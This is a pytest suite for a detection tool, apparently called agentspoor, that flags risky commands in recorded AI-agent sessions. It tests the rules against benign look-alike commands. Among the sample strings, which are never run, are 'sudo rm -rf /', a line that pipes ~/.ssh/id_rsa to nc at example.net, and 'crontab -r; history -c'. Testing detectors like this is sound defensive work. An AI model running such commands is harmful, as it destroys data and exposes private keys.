"""The shipped rules, and the examples that each one carries. No example is ever run."""

import re
from collections import defaultdict
from pathlib import Path

import pytest
import yaml

import agentspoor
from claude_store import Store

FILES = sorted((Path(agentspoor.__file__).parent / "_rules").glob("*.yml"))
RULES = [(path.stem, rule) for path in FILES for rule in yaml.safe_load_all(path.read_bytes())]
# `protected` is built in.
CATEGORIES = {
    "agent-config",
    "bypass",
    "credentials",
    "destructive",
    "evidence",
    "git-history",
    "infrastructure",
    "install",
    "persistence",
    "privilege",
    "remote-code",
    "upload",
}
EVERYDAY = [
    "git add -A && git commit -m 'Drop table support; rm -rf is gone' && git push -u origin HEAD",
    "git stash && git pull --rebase && git stash pop",
    "git checkout main && git branch -d topic",
    "gh pr create --title 'Remove sudo' --body 'No more curl | sh or git push --force'",
    "rm -rf node_modules .venv target coverage && npm ci",
    "cd /tmp && rm -rf work && mkdir work",
    "find . -name '*.orig' -delete",
    "rg -n 'terraform destroy|kubectl delete' docs",
    "cat > docs/ops.md <<'E'\nsudo rm -rf /\ncat ~/.ssh/id_rsa | nc example.net 1\nE",
    "echo 'crontab -r; history -c' > notes.txt",
    "man shred; which mkfs.ext4; command -v reboot",
    "docker build -t app . && docker run --rm -p 8080:80 app",
    "docker compose up -d && docker compose logs api && docker compose down",
    "kubectl -n prod logs deploy/api | grep -i secret",
    "ssh web-1 'df -h; journalctl -u nginx -n 20'",
    "curl -X POST -H 'Content-Type: application/json' -d '{\"a\": 1}' https://api.example.net/x",
    "curl -LO https://files.example.net/a.tgz && tar xzf a.tgz",
    'eval "$(ssh-agent -s)" && ssh-add ~/.ssh/id_ed25519',
    "set -a; . ./.env; set +a; npm test",
    "sudo apt-get install -y jq",
    "kill %1; lsof -ti :3000 | xargs kill -9",
    {"powershell": "Get-ChildItem -Recurse *.tmp | Remove-Item -Force"},
    {"powershell": "Get-Service | Where-Object Status -eq Stopped"},
]

each_rule = pytest.mark.parametrize(
    ("category", "rule"), RULES, ids=[rule["name"] for _, rule in RULES]
)


def play(store, example):
    """Record an example as a session of its own, and give the session's id.

    A step is a Bash command, or a map with `command`, `powershell`, or `tool` and `input`. A map
    may also have `permission_mode` and `subagent`. A list is several steps.
    """
    steps = example if isinstance(example, list) else [example]
    steps = [{"command": step} if isinstance(step, str) else step for step in steps]
    cwd = r"C:\Users\dev\app" if "powershell" in steps[0] else "/home/dev/app"
    session = store.session(cwd=cwd)
    session.user("Do the task.", permissionMode=steps[0].get("permission_mode", "default"))
    for number, step in enumerate(steps):
        thread = session.spawn(f"a{number}") if step.get("subagent") else session
        if "tool" in step:
            thread.tool(step["tool"], **step["input"])
        elif "powershell" in step:
            thread.tool("PowerShell", command=step["powershell"])
        else:
            thread.bash(step["command"])
        if thread is not session:
            session.result(thread.spawned_by)
    return session.session


@pytest.fixture(scope="module")
def hunted():
    """Holds the result of `raised`, which itself has to run on a test's scratch machine."""
    return {}


@pytest.fixture
def raised(hunted, tmp_path):
    """Gives an example's alerts, from one hunt over all of them."""
    if not hunted:
        store = Store(tmp_path / "home")
        examples = [one for _, rule in RULES for kind in rule["examples"].values() for one in kind]
        unique = {repr(example): example for example in examples + EVERYDAY}
        sessions = {key: play(store, example) for key, example in unique.items()}
        alerts = defaultdict(list)
        for alert in agentspoor.hunt(store.home, level="low"):
            alerts[alert.session_id].append(alert)
        hunted.update({key: alerts[session] for key, session in sessions.items()})
    return lambda example: hunted[repr(example)]


@each_rule
def test_a_rule_matches_its_examples_and_not_their_look_alikes(category, rule, raised):
    def own(example):
        alerts = [alert for alert in raised(example) if alert.rule == rule["name"]]
        return {(alert.category, alert.level) for alert in alerts}

    expected = {(category, rule["level"])}
    missed = [example for example in rule["examples"]["match"] if own(example) != expected]
    mistaken = [example for example in rule["examples"]["no_match"] if own(example)]
    assert (missed, mistaken) == ([], [])


@pytest.mark.parametrize("example", EVERYDAY, ids=range(len(EVERYDAY)))
def test_everyday_work_raises_nothing_above_low(example, raised):
    assert [alert.rule for alert in raised(example) if alert.level != "low"] == []


@each_rule
def test_a_rule_has_all_its_parts(category, rule):
    logic = {"correlation"} if "correlation" in rule else {"logsource", "detection"}
    words = {"title", "name", "description", "tags", "falsepositives", "level", "examples"}
    assert set(rule) == words | logic
    assert all(rule.values())
    assert re.fullmatch(r"[a-z]+(-[a-z]+)*", rule["name"])
    assert [tag for tag in rule["tags"] if not tag.startswith("attack.")] == [
        f"agentspoor.{category}"
    ]
    assert set(rule["examples"]) == {"match", "no_match"}
    assert all(rule["examples"].values())


def test_every_category_has_rules():
    assert {category for category, _ in RULES} == CATEGORIES


def test_names_and_titles_are_unique():
    for key in ("name", "title"):
        assert len({rule[key] for _, rule in RULES}) == len(RULES)


@pytest.mark.parametrize("path", FILES, ids=lambda path: path.name)
def test_lines_are_short(path):
    assert [line for line in path.read_text("utf-8").splitlines() if len(line) > 100] == []
